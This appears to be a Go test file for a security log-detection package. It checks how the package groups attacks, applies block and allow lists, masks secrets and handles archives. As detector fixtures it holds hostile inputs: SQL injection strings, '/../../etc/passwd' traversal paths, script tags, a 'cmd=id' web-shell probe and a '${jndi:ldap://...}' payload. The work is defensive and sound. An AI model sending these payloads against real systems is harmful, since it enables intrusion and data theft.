package detect

import (
	"archive/zip"
	"context"
	"errors"
	"fmt"
	"io"
	"math/rand/v2"
	"net/netip"
	"strings"
	"testing"

	"github.com/casebook/casebook/internal/alert/detect/digest"
)

func TestDivisionOfWorkChangesNoDigest(t *testing.T) {
	d := compile(t, Config{Blocklists: writeFile(t, "block.txt", "10.0.0.0/29"), Allowlists: writeFile(t, "allow.txt", "10.0.0.3")})
	rng := rand.New(rand.NewPCG(1, 2))
	uris := []string{"/", "/?id=1%27%20or%201=1", "/../../etc/passwd", "/?q=<script>", "/a.php?cmd=id"}
	for _, lines := range []int{400, 3000} { // a small input and a large one
		input := repeat(lines, func(i int) string {
			ip, second := nthAddress(rng.IntN(1+rng.IntN(300))), i/9+rng.IntN(20)
			return []string{
				failed(second, i, ip), pam(second, i+1, ip), accepted(second, i, nthAddress(i%4)), "odd line from " + ip + "\n",
				access(second, ip, uris[rng.IntN(len(uris))], 200+100*rng.IntN(4)), access(second, attacker, fmt.Sprint("/", i), 404),
			}[rng.IntN(6)]
		})
		want := scanText(t, d, "mixed.log", input, Options{workers: 1})
		if len(want.Groups) < 50 {
			t.Fatalf("only %d groups", len(want.Groups))
		}
		for _, opt := range []Options{{exhaustive: true}, {indexed: true}, {workers: 5, chunkBytes: 1}, {workers: 3, chunkBytes: 4000, sortMemory: 9000}} {
			if asJSON(t, scanText(t, d, "mixed.log", input, opt)) != asJSON(t, want) {
				t.Errorf("%d lines: %+v changed the digest", lines, opt)
			}
		}
	}
}

func TestCrowdHidesNobodyWhoMatters(t *testing.T) {
	const crowd = 3000
	input := repeat(crowd, func(i int) string {
		return sshd(i, i, "message repeated 9 times: [ Failed password for root from "+nthAddress(i)+" port 22 ssh2]") +
			access(i, nthAddress(i), "/../../etc/passwd?"+strings.Repeat("<", 600), 404) + accepted(i, i, nthAddress(crowd+i))
	}) + repeat(6, func(i int) string { return failed(i, i, attacker) }) + accepted(9, 9, attacker) +
		access(9, "198.51.100.7", "/../../etc/passwd", 200) + access(9, "198.51.100.8", "/?q=<script>", 404)
	got := scanText(t, compile(t, Config{}), "big.log", input, Options{})
	expect(t, "first", outline(got.Groups[:2]), "login_after_brute_force 203.0.113.9 as ops 6; path_traversal 198.51.100.7 1")
	groups := make(map[string]int)
	for _, g := range got.Groups {
		groups[g.Rule.Signal]++
	}
	expect(t, "a suppressor rule's groups", groups["script_injection"], 1)
	for _, o := range got.Omitted {
		groups[o.Signal] += o.Groups
	}
	expect(t, "listed or counted", [2]int{groups["brute_force"], groups["path_traversal"]}, [2]int{crowd + 1, crowd + 1})
	if size := len(asJSON(t, got)); size > 1<<20 || len(got.Gaps) == 0 {
		t.Errorf("%d bytes, gaps %q", size, got.Gaps)
	}
}

func TestProse(t *testing.T) {
	d := compile(t, Config{})
	for line, want := range map[string]digest.Group{
		`GET /item?id=1' OR '1'='1 from 203.0.113.9 returned 200`: {
			Entities: digest.Entities{IP: attacker}, Outcomes: digest.Outcomes{Succeeded: 1},
		},
		`203.0.113.9 GET /login?user=admin'-- 403`: {
			Entities: digest.Entities{IP: attacker}, Outcomes: digest.Outcomes{Refused: 1},
		},
		`{"source_ip":"203.0.113.9","url":"/?id=1' OR 1=1","method":"GET","status":200.0}`: {
			Entities: digest.Entities{IP: attacker}, Outcomes: digest.Outcomes{Succeeded: 1},
		},
		`WAF blocked http://192.0.2.1/?id=1' OR 1=1 against 192.0.2.1, source IP: 203[.]0[.]113[.]9.`: {
			Entities: digest.Entities{IP: attacker, Destination: "192.0.2.1"}, Outcomes: digest.Outcomes{Refused: 1},
		},
		`Chrome/120.0.0.0 [2001:db8::9] -> 192.0.2.1:443 sent id=1' OR 1=1, not blocked`: {
			Entities: digest.Entities{IP: "2001:db8::9", Destination: "192.0.2.1"}, Outcomes: digest.Outcomes{Unknown: 1},
		},
	} {
		got := scanText(t, d, "text", line, Options{}).Groups[0]
		expect(t, line, got.Entities, want.Entities)
		expect(t, line, got.Outcomes, want.Outcomes)
	}
	lone := scanText(t, d, "text", "hxxps://login.example[.]com/a", Options{}).Indicators
	if len(lone) != 2 || lone[1].Value != "login.example.com" || lone[1].Role != digest.Mentioned || lone[1].Quote.Source != "text:1" {
		t.Errorf("indicators %+v", lone)
	}
}

func TestLists(t *testing.T) {
	d := compile(t, Config{Blocklists: writeFile(t, "block.txt", "203.0.113.0/24\nbad.example.com\n"), Allowlists: writeFile(t, "allow.txt", "203.0.113.1")})
	for line, want := range map[string]string{
		failed(0, 1, attacker):      "inbound 203.0.113.9 line 1 {203.0.113.9 ops web-1  } {0 0 1 0 0 0 0}",
		failed(0, 1, "203.0.113.1"): "allowed 203.0.113.1",
		"[UFW ALLOW] IN= OUT=eth0 SRC=10.0.0.5 DST=203.0.113.9 DPT=443":      "outbound 10.0.0.5 to 203.0.113.9 line 1 {203.0.113.9  10.0.0.5 203.0.113.9 } {1 0 0 0 0 0 0}",
		"Outbound connection from 10.0.0.5 to 203.0.113.9:443 was blocked":   "outbound 10.0.0.5 to 203.0.113.9 line 1 {203.0.113.9  10.0.0.5 203.0.113.9 } {0 0 1 0 0 0 0}",
		`{"id.orig_h":"10.0.0.5","trans_id":1,"query":"c2.bad.example.com"}`: "outbound 10.0.0.5 to c2.bad.example.com line 2 {  10.0.0.5 c2.bad.example.com } {0 0 0 0 1 0 0}",
		"203.0.113.9":                   "unstated 203.0.113.9 line 1 {203.0.113.9    } {0 0 0 0 1 0 0}",
		"see https://bad.example.com/a": "unstated bad.example.com line 2 {   bad.example.com } {0 0 0 0 1 0 0}",
		"see notbad.example.com":        "",
	} {
		result, got := scanText(t, d, "text", line, Options{}), ""
		for _, g := range result.Groups {
			got += fmt.Sprintf("%s %s line %d %v %v", g.Direction, g.Actor, g.Blocklisted.Line, g.Entities, g.Outcomes)
		}
		for _, l := range result.Allowlisted {
			got += "allowed " + l.Value
		}
		expect(t, line, got, want)
	}
}

func TestQuotes(t *testing.T) {
	secret := "hunter" + "2hunter2"
	padding := strings.Repeat("x=%41&", 400)
	input := access(0, attacker, "/?"+padding+"password="+secret+"&f=..%2f..%2fetc%2fpasswd&"+padding, 404) +
		access(1, attacker, "/../../a", 500) + access(2, attacker, "/../../b", 200) + access(3, attacker, "/../../c", 200) + access(4, attacker, "/../../\xff", 302)
	result := scanText(t, compile(t, Config{}), "a.log", input, Options{})
	g := result.Groups[0]
	expect(t, "outcomes", g.Outcomes, digest.Outcomes{Succeeded: 2, Redirected: 1, Refused: 1, Errored: 1})
	expect(t, "quotes", fmt.Sprintf("%s %s %s %s", g.Quotes[0].Source, g.Quotes[1].Source, g.Quotes[2].Source, g.Success), "a.log:1 a.log:3 a.log:5 a.log:3")
	if text := g.Quotes[0].Text; len(text) > 520 || !strings.Contains(text, "..%2fetc%2fpasswd") {
		t.Errorf("the quote misses the match: %s", text)
	}
	expect(t, "the password is shown", strings.Contains(asJSON(t, result), secret), false)
}

func TestClipPartsNoCredentialFromItsName(t *testing.T) {
	secret := "hunter" + "2hunter2"
	line := strings.Repeat("a ", 300) + "Authorization: Bearer " + secret + strings.Repeat(" é", 300)
	for start := range len(line) {
		if part := masked(clip(line, start, quoteBytes)); strings.Contains(part, secret[4:]) || strings.Contains(part, "\ufffd") {
			t.Fatalf("from %d: %s", start, part)
		}
	}
}

func TestStreams(t *testing.T) {
	var archive strings.Builder
	members := zip.NewWriter(&archive)
	for _, m := range [][2]string{
		{"auth.log", repeat(9, func(i int) string { return failed(i, i, attacker) }) + "\nodd\n"},
		{"system.journal", "LPKSHHRH\x00\x00\x00"},
		{"long.log", strings.Repeat("x", 2<<20)},
	} {
		w, _ := members.Create(m[0])
		_, _ = io.WriteString(w, m[1])
	}
	if err := members.Close(); err != nil {
		t.Fatal(err)
	}
	var progress int64
	got := scanText(t, compile(t, Config{}), "x.zip", archive.String(), Options{Since: at(1), Until: at(6), Progress: func(n int64) { progress = n }})
	expect(t, "lines", got.Streams[0].Lines, digest.Lines{Read: 10, Understood: 9, Outside: 3, Unknown: 1})
	expect(t, "span", got.Streams[0].Last.Sub(got.Streams[0].First).Seconds(), 8)
	expect(t, "groups", outline(got.Groups), "brute_force 203.0.113.9 6")
	expect(t, "source", got.Groups[0].Quotes[0].Source, "x.zip!auth.log:2")
	expect(t, "advice", strings.Contains(got.Streams[1].Error, "journalctl"), true)
	expect(t, "cut", digest.Merge([]digest.Digest{got}).Lines.Cut, 1)
	expect(t, "progress was told", progress > 0, true)
}

func TestTrustedProxyIsNotAccused(t *testing.T) {
	line := strings.TrimSpace(access(0, "10.0.0.2", "/?q=<script>", 200)) + ` "203.0.113.9"`
	opt := Options{TrustedProxies: []netip.Prefix{netip.MustParsePrefix("10.0.0.0/8")}}
	got := scanText(t, compile(t, Config{}), "a.log", line, opt)
	expect(t, "groups", outline(got.Groups), "script_injection 203.0.113.9 1")
	expect(t, "indicators", repeat(len(got.Indicators), func(i int) string { return got.Indicators[i].Value + " " }), "203.0.113.9 https://www.example.com/ www.example.com ")
}

func TestKeywordsAreFoundInALinePastedFromAWebPage(t *testing.T) {
	line := strings.ReplaceAll(sshd(0, 1, "Invalid user pi from "+attacker+" port 22"), " ", "\u00a0")
	expect(t, "groups", outline(scanText(t, compile(t, Config{}), "a.log", strings.Repeat(line, 10), Options{}).Groups), "user_enumeration 203.0.113.9 10")
}

func TestCancellation(t *testing.T) {
	ctx, cancel := context.WithCancel(t.Context())
	defer cancel()
	input := repeat(100, func(i int) string { return failed(i, i, attacker) })
	opt := Options{chunkBytes: 100, Progress: func(int64) { cancel() }}
	if _, err := compile(t, Config{}).Scan(ctx, strings.NewReader(input), int64(len(input)), "a.log", opt); !errors.Is(err, context.Canceled) {
		t.Errorf("got %v", err)
	}
}

func FuzzScan(f *testing.F) {
	f.Add("GET /?a=%25%32&#x3c;&#6/*!5 \\u00 from 1.2.3.4:: -> [.] returned 200 &#;")
	f.Add(failed(0, 1, attacker) + access(0, attacker, "/../../"+strings.Repeat("é%", 300), 200))
	d := compile(f, Config{Blocklists: writeFile(f, "block.txt", "0.0.0.0/0\nexample.com")})
	f.Fuzz(func(t *testing.T, input string) {
		plain, exhaustive := scanText(t, d, "a", input, Options{indexed: true}), scanText(t, d, "a", input, Options{exhaustive: true})
		expect(t, "without the prefilter", asJSON(t, exhaustive), asJSON(t, plain))
	})
}

func TestDetailShowsTheHeaderThatMatched(t *testing.T) {
	const payload = "${jndi:ldap://x.example/a}"
	d := compile(t, Config{})
	for _, c := range []struct{ uri, referer, agent, want string }{
		{"/", "-", payload, payload},
		{"/", payload, "curl/8", payload},
		{"/?q=" + payload, "-", payload, "/?q=" + payload},
	} {
		line := fmt.Sprintf("%s - - [03/Mar/2024:10:00:00 +0000] \"GET %s HTTP/1.1\" 200 1 %q %q\n", attacker, c.uri, c.referer, c.agent)
		expect(t, line, scanText(t, d, "a.log", line, Options{}).Groups[0].Detail, c.want)
	}
}

func TestAlertsInAnExportsEnvelope(t *testing.T) {
	const finding = `{"Severity": 8, "Service": {"ServiceName": "guardduty"}, "Title": "An instance is mining"}`
	d := compile(t, Config{})
	for _, key := range []string{"Findings", "findings", "alerts"} {
		export := fmt.Sprintf("{\n  %q: [\n    %s,\n    %s\n  ]\n}\n", key, finding, finding)
		expect(t, key, outline(scanText(t, d, "a.json", export, Options{}).Groups), "ids_alert  2")
	}
}
